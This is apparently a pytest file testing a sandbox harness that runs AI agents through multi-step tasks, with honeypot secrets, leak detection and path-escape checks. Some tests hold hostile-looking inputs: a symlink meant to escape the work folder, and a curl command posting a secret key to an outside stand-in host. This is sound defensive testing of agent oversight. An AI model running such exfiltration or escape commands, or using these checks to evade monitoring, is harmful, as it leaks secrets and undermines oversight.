"""Steps on one live machine, with `start` and `healthCheck`. None of this needs gVisor."""

import pytest

from support.foreign import CLIENT, printed, run_program, run_shell
from support.harbor import stepped
from support.mock_provider import MockProvider, Silence, call, say
from support.models import converse
from support.product import act, shell


def in_step(number, line):
    return {"step": f"s{number}", **line}


def test_a_script_plays_each_steps_lines_on_one_live_machine_and_replays(cage):
    world = stepped(cage, {}, {"files": "more"}, own={"more/new.txt": "new\n"})
    run = cage.play(
        in_step(2, shell("kill -0 $(cat /tmp/pid) && cat new.txt")),
        in_step(1, shell("sleep 100 & echo $! >/tmp/pid; ls")),
        shell("echo each"),
        act("finish"),
        world=world,
    )
    assert run.outputs == ["", "each\n", "Finished.", "new\n", "each\n", "Finished."]
    assert [(one["name"], one["task"]) for one in run.events("step")] == [
        ("s1", "Task 1."),
        ("s2", "Task 2."),
    ]
    cage("verify", run.dir)
    assert len(cage.as_run(cage("replay", run.id, "--json")).results) == 6
    script = cage.script(in_step(3, shell("true")))
    cage.fails("BAD_SELECTION", "run", world, "--script", script)


def test_a_steps_files_follow_no_link_that_the_agent_left(cage):
    outside = cage.write("outside/new.txt", "kept")
    world = stepped(cage, {}, {"files": "more"}, own={"more/sub/new.txt": "new"})
    run = cage.play(in_step(1, shell(f"ln -s {outside.parent} sub")), world=world, status=3)
    assert (run.outcome, run.summary["code"]) == ("error", "PATH_ESCAPE")
    assert outside.read_text() == "kept"


def test_our_loop_starts_a_new_conversation_for_each_step(cage):
    script = [
        call("exec", command="echo one >f"),
        say("A"),
        call("exec", command="cat f"),
        say("B"),
    ]
    run, requests = converse(cage, script, world=stepped(cage, {}, {}), limits={"turns": 2})
    first, second = (str(requests[n].body["messages"]) for n in (0, 2))
    assert "Task 1." in first and "Task 2." not in first
    assert "Task 2." in second and "Task 1." not in second
    assert (run.outcome, run.outputs[-1]) == ("completed", "one\n")


def test_a_foreign_agent_is_started_for_each_step_and_reaches_its_model_and_tools(cage):
    code = """import subprocess
tell([sys.argv[1], open("/cage/TASK.txt").read(), chat(sys.argv[1])["status"]])
subprocess.run(["/cage/bin/act", "list_files", "{}"], check=True, stdout=subprocess.DEVNULL)"""
    with MockProvider([say("Done.")]) as mock:
        run = run_program(
            cage,
            *("/usr/bin/python3", "-Sc", CLIENT + code, "{{task}}"),
            world=stepped(cage, {}, {}),
            model="vllm/pinned",
            baseUrl=mock.base_url,
            limits={"turns": 1},
        )
    assert printed(run) == '["Task 1.", "Task 1.", 200]\n["Task 2.", "Task 2.", 200]\n'
    assert len(run.events("act")) == 2


def test_a_step_that_runs_out_of_time_is_stopped_and_the_next_goes_on(cage):
    world = stepped(cage, {"wallTime": "1s"}, {})
    waits = "for n in $(seq 1000); do kill -0 $(cat pid) || exit 0; sleep 0.02; done 2>&-; exit 1"
    run = cage.play(
        in_step(1, shell("sleep 100 & echo $! >pid; wait")),
        in_step(1, shell("echo never")),
        in_step(2, shell(waits)),
        world=world,
        status=3,
    )
    assert (run.outcome, [result["ok"] for result in run.results]) == ("limit", [False, True])
    run = run_shell(
        cage, "grep -q 2 /cage/TASK.txt && echo second || sleep 100", world=world, status=3
    )
    assert (run.outcome, printed(run)) == ("limit", "second\n")


def test_a_model_that_is_silent_until_a_steps_time_is_over_is_asked_again_in_the_next(cage):
    def script(request):
        return say("B") if "Task 2." in str(request.body) else Silence()

    run, _ = converse(cage, script, world=stepped(cage, {"wallTime": "1s"}, {}), status=3)
    assert (run.outcome, run.events("model.reply")[-1]["text"]) == ("limit", "B")


def test_a_halt_or_a_crash_ends_all_steps(cage):
    world = stepped(cage, {}, {}, rules=[{"tag": "RAN", "when": {"tool": "exec"}}])
    halted = cage.play(shell("true"), world=world, policy={"haltOn": ["RAN"]}, status=3)
    crashed = run_shell(cage, "exit 1", world=world, status=3)
    assert [(run.outcome, len(run.events("step"))) for run in (halted, crashed)] == [
        ("halted", 1),
        ("error", 1),
    ]


def test_start_leaves_its_jobs_and_the_health_check_waits_for_them(cage):
    world = cage.world(
        start="(until [ -e tried ]; do sleep 0.01; done; touch ready) &",
        healthCheck={
            "command": "[ -e ready ] || ! touch tried",
            "interval": "20ms",
            "retries": 999,
        },
    )
    run = cage.play(shell("ls"), world=world)
    assert run.outputs == ["ready\ntried\n"]
    assert [event["from"] for event in run.events("setup")] == ["start", "healthCheck"]


@pytest.mark.parametrize(
    "keys",
    [
        {"start": "echo cause; false"},
        {"healthCheck": {"command": "echo cause; false", "interval": "1ms"}},
    ],
)
def test_a_machine_that_does_not_get_ready_is_an_error_and_no_act_is_made(cage, keys):
    run = cage.play(shell("true"), world=cage.world(**keys), status=3)
    assert (run.outcome, run.summary["code"], run.results) == ("error", "SETUP_FAILED", [])
    assert "cause" in run.summary["reason"]


def test_what_start_does_raises_no_tag_until_the_agent_has_begun(cage):
    def tags(start):
        world = cage.world({"key": "{{secret.key}}"}, secrets={"key": {}}, start=start)
        return cage.play(
            shell("touch go; until [ -e done ]; do sleep 0.01; done"), world=world
        ).tags

    assert tags("cat key; touch done") == set()
    later = "(until [ -e go ]; do sleep 0.01; done; cat key; touch done) >/dev/null &"
    assert tags(later) == {"HONEYPOT_READ"}


def test_the_requests_of_an_errand_are_no_acts_unless_they_leak(cage):
    def play(start):
        secrets = {"key": {"belongsTo": ["own.example"]}}
        return cage.play(world=cage.world(secrets=secrets, internet={}, start=start))

    quiet = play("curl -s https://other.example/; curl -sd {{secret.key}} https://own.example/")
    assert (quiet.tags, quiet.events("act"), len(quiet.events("connection"))) == (set(), [], 2)
    leaky = play("curl -sd {{secret.key}} https://other.example/")
    assert leaky.summary["secrets"]["sent"] == ["key"] and "NETWORK_ATTEMPT" in leaky.tags


def test_a_worlds_limits_are_defaults_within_bounds(cage):
    world = cage.world(limits={"wallTime": "7m", "memory": "2GiB"})
    run = cage.play(world=world, limits={"memory": "512MiB"})
    limits = run.events("run.start")[0]["config"]["limits"]
    assert (limits["wallTime"], limits["memory"]) == ("7m", "512MiB")
    for greedy in ({"memory": "9GiB"}, {"wallTime": "25h"}):
        cage.fails("BAD_WORLD", "world", "check", cage.world(limits=greedy))


ROOT = {"machine": {"root": True}}


@pytest.mark.parametrize(
    ("step", "keys", "words"),
    [
        ({"name": "a b"}, {}, "name"),
        ({"verifier": {"command": "true"}}, {}, "root: true"),
        ({"verifier": {"timeout": "1s"}}, ROOT, "needs a 'command'"),
        ({"minReward": 1}, {}, "needs a 'verifier'"),
        ({"files": "../outside"}, {}, "must name a folder"),
        ({"verifier": {"command": "true", "files": "files"}}, ROOT, "move it out"),
        ({"solution": "files"}, ROOT, "move it out"),
        ({}, {"tasks": {"a": {"prompt": "A."}}}, "its own 'task'"),
    ],
)
def test_mistakes_in_steps_are_refused(cage, step, keys, words):
    world = stepped(cage, step, own={"files/a": "a"}, **keys)
    assert words in cage.fails("BAD_WORLD", "world", "check", world)


def test_an_mcp_client_cannot_be_given_several_steps(cage):
    cage.fails("BAD_CONFIG", "mcp", stepped(cage, {}, {}))
